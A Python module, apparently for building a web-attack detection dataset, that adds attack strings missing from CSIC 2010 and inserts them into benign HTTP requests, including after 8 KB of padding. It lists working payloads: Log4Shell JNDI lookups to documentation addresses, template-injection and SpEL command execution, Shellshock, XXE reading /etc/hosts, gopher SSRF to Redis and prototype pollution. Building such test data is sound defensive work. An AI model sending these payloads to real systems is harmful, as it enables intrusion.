"""Attack strings of kinds that CSIC 2010 lacks, and ways to place them in a benign request."""

import random
import re
from collections.abc import Callable
from urllib.parse import quote_from_bytes

_WRITTEN = (
    "${jndi:ldap://203.0.113.NUM/a}",
    "${${lower:j}ndi:dns://xNUM.example/a}",
    "{{NUM*7}}",
    "#{T(java.lang.Runtime).getRuntime().exec('id')}",
    "() { :; }; /bin/ping -c NUM 203.0.113.9",
    '{"$gt": "NUM"}',
    '<!DOCTYPE a [<!ENTITY x SYSTEM "file:///etc/hosts">]>',
    'O:8:"Loader":1:{s:4:"path";i:NUM;}',
    "*)(uid=*))(|(uid=NUM",
    "gopher://203.0.113.NUM:6379/_FLUSHALL",
    "php://filter/convert.base64-encode/resource=index",
    "__proto__[admin]=NUM",
)


def strings(params: list[tuple[bytes, str]], rng: random.Random) -> list[bytes]:
    """HttpParams' command injections and path traversals, and as many written here."""
    public = [value for value, kind in params if kind in ("cmdi", "path-traversal")]
    return public + [rng.choice(_WRITTEN).replace("NUM", str(rng.randrange(1, 255))).encode() for _ in public]


def _in_value(request: bytes, text: bytes, rng: random.Random) -> bytes:
    value = rng.choice(list(re.finditer(rb"(?:[?&]|\r\n\r\n)\w+=([^& \r]*)", request)))
    start = rng.choice(value.span(1))  # in place of the value, or after it
    return request[:start] + text + request[value.end(1) :]


def in_parameter(request: bytes, attack: bytes, rng: random.Random) -> bytes:
    return _in_value(request, quote_from_bytes(attack).encode(), rng)


def in_header(request: bytes, attack: bytes, rng: random.Random) -> bytes:
    value = rng.choice(list(re.finditer(rb"\r\n[\w-]+: ([^\r]*)", request)))
    return request[: rng.choice(value.span(1))] + attack + request[value.end(1) :]


def padded(request: bytes) -> bytes:
    """The request with its own first parameter repeated for 8 KB."""
    first = next(re.finditer(rb"(?:[?&]|\r\n\r\n)(\w+=[^& \r]*)", request))
    return (
        request[: first.start(1)]
        + (first[1] + b"&") * (8192 // len(first[1]) + 1)
        + request[first.start(1) :]
    )


def after_padding(request: bytes, attack: bytes, rng: random.Random) -> bytes:
    last = list(re.finditer(rb"(?:[?&]|\r\n\r\n)\w+=([^& \r]*)", request := padded(request)))[-1]
    return request[: rng.choice(last.span(1))] + quote_from_bytes(attack).encode() + request[last.end(1) :]


def has_parameter(request: bytes) -> bool:
    return bool(re.search(rb"(?:[?&]|\r\n\r\n)\w+=", request))


PLACEMENTS: dict[str, Callable[[bytes, bytes, random.Random], bytes]] = {
    "in a parameter": in_parameter,
    "in a header": in_header,
    "after 8 KB": after_padding,
}
